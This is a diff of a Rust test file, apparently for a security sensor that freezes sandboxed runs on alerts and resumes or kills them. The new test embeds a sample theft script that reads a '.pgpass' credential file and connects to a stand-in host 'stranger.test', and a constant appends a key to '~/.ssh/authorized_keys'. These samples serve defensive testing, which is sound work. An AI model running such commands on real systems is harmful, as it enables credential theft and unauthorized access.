@@ -1,12 +1,12 @@
 //! The mode `enforce`. `conformance/enforce.rs` has what depends on the set of probes.
 
-use std::{fs, io::ErrorKind, net::TcpListener, os::unix::process::ExitStatusExt};
+use std::{fs, io::ErrorKind, net::TcpListener, os::unix::process::ExitStatusExt, process::Stdio};
 
 use serde_json::{Value, json};
 
 use crate::support::{
     Background, Daemon, Sandbox, THEFT, USER, assert_holds, finish, is_stopped, parse_lines, pause,
-    read_lines, succeed, text, wait_until,
+    python, read_lines, succeed, text, wait_until,
 };
 
 const FLOOR: &str = "echo key >> ~/.ssh/authorized_keys";
@@ -96,6 +96,39 @@ fn a_frozen_run_is_resumed_or_killed_by_the_user_who_started_it() {
         &fs::read_to_string(log).unwrap(),
         &[&format!("sessions resume {}", &id[..12]), "killed"],
     );
+}
+
+#[test]
+fn resuming_ends_the_offending_command_unless_its_alert_was_accepted() {
+    let sandbox = Sandbox::new();
+    for is_accepted in [false, true] {
+        sandbox.prepare("rm -f resumed next");
+        let config = sandbox.configure("mode = 'enforce'");
+        let theft = python(
+            "key = open('../.pgpass').read(); out = socket.create_connection(('stranger.test', 80))
+            while not os.path.exists('resumed'): os.system('sleep 0.05')
+            open('sent', 'w')",
+        );
+        let plan = sandbox.plan(&[
+            format!("self: subprocess.run({}, shell=True)", json!(theft)),
+            "touch next".into(),
+        ]);
+        let mut run = sandbox.sensor("run");
+        run.args(["--user", USER, "--config", &config, "--", "scripted", &plan]);
+        let mut run = Background::start(run.stderr(Stdio::null()));
+        let listed = || parse_lines(&finish(&mut sandbox.sensor("sessions --json")).stdout).pop();
+        wait_until("it is frozen", || listed().is_some_and(|it| it["stopped"] == "frozen"));
+        if is_accepted {
+            let alerts = || parse_lines(&succeed(&mut sandbox.sensor("alerts list --json")).stdout);
+            wait_until("the second alert is stored", || alerts().len() == 2);
+            succeed(sandbox.sensor("alerts accept").arg(text(&alerts()[1], "id")));
+        }
+        sandbox.write("project/resumed", "");
+        succeed(sandbox.sensor("sessions resume").arg(text(&listed().unwrap(), "session_id")));
+        assert!(run.0.wait().unwrap().success());
+        let exists = |name| sandbox.project.join(name).exists();
+        assert_eq!((exists("sent"), exists("next")), (is_accepted, true));
+    }
 }
 
 #[test]
